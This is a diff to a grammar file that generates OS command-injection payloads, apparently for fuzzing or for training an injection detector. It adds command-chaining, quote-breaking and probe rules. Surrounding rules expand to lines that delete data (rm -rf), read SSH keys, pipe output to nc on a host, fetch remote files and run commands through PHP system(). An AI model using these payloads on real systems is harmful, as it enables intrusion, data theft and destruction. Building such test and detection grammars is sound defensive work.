@@ -8,12 +8,18 @@ RULES = {
         «shell_lead?»«quote»«chain»«space?»«command»«chain»«quote»
         «shell_lead?»«chain»«space?»«windows»¦«shell_lead?»«chain»«space?»«command»«chain»«command»
         «intrusion»¦«wrapped»¦«shell_lead?»«chain»«space?»«lone_command»
+        «shell_lead?»«shell_exit?»«chain»«lone_command»«shell_tail?»¦`«lone_command»`
+        «shell_lead?»«shell_exit»«chain»«space?»«command»«shell_tail?»
+        «shell_lead?»«shell_exit?»«chain»«space?»«windows»«shell_tail?»¦«probe»
     """,
     "shell_lead": "«word»¦«address»¦«address»␣¦«number»¦«host»␣¦«word».txt¦«word»␣¦localhost",
     "chain": ";¦;¦;¦|¦|¦||¦&&¦&&¦&¦↵",
     "shell_tail": ";¦␣#¦␣&¦|¦␣2>&1¦␣> /tmp/«word»¦␣||¦↵¦␣| base64¦␣| nc «host» «number»",
     "substitution": "`«command»`¦$(«command»)¦$(«command»)¦$(«lone_command»)¦`«lone_command»`",
-    "lone_command": "id¦whoami¦whoami¦ls¦pwd¦uname¦ifconfig¦ipconfig¦netstat¦systeminfo¦reboot",
+    "lone_command": """
+        id¦whoami¦whoami¦ls¦pwd¦uname¦ifconfig¦ipconfig¦netstat¦systeminfo¦reboot
+        id¦id¦dir¦hostname
+    """,
     "flag": "-«letter»¦-«letter»«letter»¦-la¦-a",
     "unix_path": """
         /«unix_file»¦/«unix_file»¦/tmp/«word»¦/«word»/«word»¦~/.ssh/id_rsa¦/e??/p*d¦«word».php
@@ -30,6 +36,10 @@ RULES = {
         grep «flag» «word» «unix_path»¦curl «link»¦wget «link»¦curl «host»¦rm -rf /«word?»¦who$@ami
         w'h'o'am'i¦w"h"oami¦cp «unix_path» «unix_path»¦kill -9 «number»¦crontab «flag»¦printenv
         sudo «flag»¦«intrusion»¦«intrusion»¦«intrusion»¦«intrusion»
+        perl -e 'print "«word»"'¦«reader» «word».«extension»¦echo «word» > «word».php
+        sleep${IFS}«number»
+        ls «flag» «unix_path»¦/bin/«word» «flag»¦/usr/bin/«word» «unix_path»¦echo `«lone_command»`
+        ping -«letter» «number» «address»¦telnet «address» «number»¦chmod «number» «unix_path»
     """,
     "shell": "sh¦bash¦/bin/sh¦/bin/bash¦zsh",
     "intrusion": """
@@ -52,6 +62,7 @@ RULES = {
         whoami /all¦ping -n «number» «address»¦tasklist¦timeout /t «number»¦wmic «word» get «word»
         reg query hklm\\«word»¦w^h^o^a^m^i¦calc.exe¦echo %«word»%¦del /f «word».«word»
         powershell «flag» «word»¦bitsadmin /transfer «word» «link»
+        net view¦net «word» /«word»¦ping.exe -n «number» «address»¦netsh «word» «word» /«letter»
     """,
     "wrapped": """
         «lead?»«chain?»«php_runner»('«command»');¦<?php «php_runner»("«command»"); ?>
@@ -60,4 +71,12 @@ RULES = {
         Runtime.getRuntime().exec("«command»")
     """,
     "php_runner": "system¦system¦exec¦passthru¦shell_exec¦popen",
+    "shell_exit": """
+        "¦'¦)¦)¦")¦')¦*␣
+    """,
+    "probe": """
+        ping -«letter» «number» «address»¦ping.exe -n «number» «address»¦/bin/ls «flag»
+        «chain?»/usr/bin/«lone_command»«shell_tail?»¦«letter?»«chain»id«chain?»¦«wrapped»
+        «reader» /«unix_file»¦«chain?»«space?»phpinfo()«shell_tail?»
+    """,
 }
